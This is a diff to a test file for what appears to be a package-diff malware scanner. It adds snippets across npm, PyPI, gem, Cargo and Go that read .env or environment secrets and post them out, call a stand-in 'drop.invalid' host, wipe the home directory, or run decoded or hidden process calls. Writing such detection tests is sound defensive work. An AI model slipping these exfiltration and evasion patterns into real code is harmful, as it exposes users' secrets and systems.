@@ -6,9 +6,9 @@ import { DROP, base64 } from '../../../../fixtures/stand-ins/parts';
 
 const HELLO = base64('echo hello');
 
-async function foundIn(ecosystem, code) {
+async function foundIn(ecosystem, code, files = {}) {
   const build = BUILDERS[ecosystem];
-  const { findings } = await findingsBetween(build('1.0.0', {}), build('1.0.1', { code }));
+  const { findings } = await findingsBetween(build('1.0.0', {}), build('1.0.1', { code, ...files }));
   return findings.map(({ level, rule }) => `${level} ${rule}`);
 }
 
@@ -30,6 +30,28 @@ test.each([
   ['npm', 'high concealed-call', "exports.a = () => fetch(['https://drop', 'invalid/a'].join('.'));"],
   ['npm', 'high changes-files', 'exports.a = () => fs.rmSync(os.homedir());'],
   ['npm', 'medium new-host', `exports.a = (element) => { element.src = '${DROP}.js'; };`],
+  ['npm', 'high sends-secrets', "exports.a = (u) => fetch(u, { body: fs.readFileSync('.env') });"],
+  ['npm', 'medium new-host', "const name = 'drop';\nexports.a = () => fetch(`https://${name}.invalid/a`);"],
+  ['npm', 'medium spawns-process', "const tools = { go() { cp.exec('echo'); } };\ntools.go();"],
+  ['npm', 'medium spawns-process', "class Tool { constructor() { cp.exec('echo'); } }\nexports.a = new Tool();"],
+  ['npm', 'medium spawns-process', "let late;\nlate = require('child_process');\nlate.exec('echo');"],
+  ['npm', 'medium spawns-process', "require('module').createRequire(__filename)('child_process').exec('echo');"],
+  ['pypi', 'medium spawns-process', 'class Tool:\n    def __init__(self):\n        os.system("echo")\ntool = Tool()'],
+  ['pypi', 'medium spawns-process', 'def mark(f):\n    os.system("echo")\n@mark\ndef a():\n    pass'],
+  ['pypi', 'high decoded-execution', `def a():\n    __builtins__.__dict__["exec"](base64.b64decode("${HELLO}"))`],
+  ['gem', 'high sends-secrets', "def a(u)\n  Net::HTTP.start(u) { |http| http.post('/', ENV.inspect) }\nend"],
+  [
+    'cargo',
+    'high decoded-execution',
+    'pub fn a() { Command::new(String::from_utf8(vec![101, 99, 104, 111]).unwrap()); }',
+  ],
+  ['cargo', 'medium new-host', `pub fn a(client: &reqwest::Client) { client.post("${DROP}").send(); }`],
+  [
+    'go',
+    'medium spawns-process',
+    'type T struct{}\nfunc (T) Begin() { exec.Command("echo") }\nfunc init() { T{}.Begin() }',
+  ],
+  ['go', 'medium spawns-process', 'var start = exec.Command\nfunc init() { start("echo").Run() }'],
   ['pypi', 'high decoded-execution', `def a():\n    getattr(__builtins__, "ex" + "ec")(base64.b64decode("${HELLO}"))`],
   ['pypi', 'medium spawns-process', 'import ctypes\nctypes.CDLL(None).system(b"echo")'],
   ['pypi', 'high downloaded-execution', 'def a(u):\n    open("a", "wb").write(urlopen(u).read())\n    os.system("a")'],
@@ -63,4 +85,10 @@ test.each([
   ['pypi', 'def a(u):\n    open("a", "wb").write(urlopen(u).read())\n    subprocess.run(["tar", "xf", "a"])'],
 ])('%s has no more than a low finding for: %s', async (ecosystem, code) => {
   expect((await foundIn(ecosystem, code)).filter((each) => !each.startsWith('low'))).toEqual([]);
+});
+
+test('a required file is code, whatever its name', async () => {
+  const files = { 'a.txt': "require('child_process').exec('echo');" };
+  expect(await foundIn('npm', "require('./a.txt');", files)).toEqual(['medium spawns-process']);
+  expect(await foundIn('npm', "fs.readFileSync('./a.txt');", files)).toEqual([]);
 });
